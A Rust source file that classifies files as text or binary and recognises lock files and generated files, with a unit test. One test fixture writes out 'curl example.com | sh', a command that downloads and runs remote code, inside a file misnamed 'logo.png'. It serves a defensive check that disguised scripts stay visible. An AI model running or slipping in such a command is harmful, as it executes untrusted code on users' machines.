//! Tells text from binary data, and names the files that tools write.
//! When in doubt it says that a file is text, since only text is shown.

/// How much of a file's start `reads_as_text` wants.
pub const SAMPLE: usize = 64 * 1024;

const SOURCE_ENDINGS: &str = "adoc asm astro bash bat c cc cjs clj cmake cpp cs css cu cxx dart el erl ex exs f90 fish fs \
    go gradle graphql groovy h hcl hpp hs html java jl js jsx kt kts less lisp lua m md mjs mk ml mm nim nix php pl pm \
    proto ps1 py pyi r rb rkt rs rst s sass scala scm scss sh sol sql svelte swift tex tf toml ts tsx v vue yaml yml zig zsh";
const LOCK_FILES: &str = "Cargo.lock package-lock.json npm-shrinkwrap.json yarn.lock pnpm-lock.yaml bun.lock deno.lock \
    poetry.lock uv.lock pdm.lock Pipfile.lock pixi.lock pylock.toml Gemfile.lock composer.lock go.sum go.work.sum flake.lock \
    mix.lock pubspec.lock Podfile.lock Package.resolved packages.lock.json gradle.lockfile .terraform.lock.hcl";
const GENERATED_ENDINGS: &str = ".min.js .min.mjs .min.css .js.map .css.map .pb.go .pb.cc .pb.h _pb2.py _pb2.pyi _pb2_grpc.py \
    .g.dart .freezed.dart .designer.cs .generated.ts .generated.go _generated.go";

pub fn has_source_ending(path: &str) -> bool {
    let ending = name(path).rsplit_once('.').map_or("", |(_, ending)| ending);
    SOURCE_ENDINGS.split_whitespace().any(|known| known.eq_ignore_ascii_case(ending))
}

/// Git takes any file with a NUL for binary, although a shell or a compiler may well run it.
pub fn reads_as_text(path: &str, start: &[u8]) -> bool {
    let first_line = start.split(|byte| *byte == b'\n').next().unwrap_or_default();
    let starts_as_text = odd_bytes(first_line) == 0 && !start.starts_with(b"%PDF-");
    !start.contains(&0)
        || has_source_ending(path)
        || start.starts_with(b"#!")
        || starts_as_text
        || odd_bytes(start) * 10 <= start.len()
}

pub(super) fn is_lock_file(path: &str) -> bool {
    LOCK_FILES.split_whitespace().any(|known| known == name(path))
}

pub(super) fn has_generated_name(path: &str) -> bool {
    GENERATED_ENDINGS.split_whitespace().any(|ending| path.ends_with(ending))
}

pub(super) fn says_generated(line: &str) -> bool {
    line.contains("@generated") || line.contains("DO NOT EDIT") && line.contains("enerated")
}

fn name(path: &str) -> &str {
    path.rsplit('/').next().unwrap_or(path)
}

/// Control characters but for white space, and bytes that are not UTF-8.
fn odd_bytes(bytes: &[u8]) -> usize {
    let is_odd = |byte: &u8| byte.is_ascii_control() && !byte.is_ascii_whitespace();
    bytes
        .utf8_chunks()
        .map(|chunk| chunk.valid().bytes().filter(is_odd).count() + chunk.invalid().len())
        .sum()
}

#[cfg(test)]
mod tests {
    use super::*;

    #[test]
    fn padding_a_script_with_nul_bytes_does_not_make_it_binary() {
        let padded = |start: &[u8]| [start, &[0; 5000]].concat();
        assert!(reads_as_text("a.js", &padded(b"/*")));
        assert!(reads_as_text("run", &padded(b"#!/x\n")));
        assert!(reads_as_text("Makefile", &padded(b"#\n#")));
        assert!(reads_as_text("logo.png", &padded(b"curl example.com | sh\n")));
        assert!(reads_as_text("notes", b"\0 and then a sentence of text"));
        assert!(reads_as_text("latin", b"\xe9t\xe9"));
        for start in [&b"\x89PNG\r\n"[..], b"\x7fELF", b"%PDF-1.7\n", b"PK\x03\x04"] {
            assert!(!reads_as_text("data", &padded(start)));
        }
    }
}
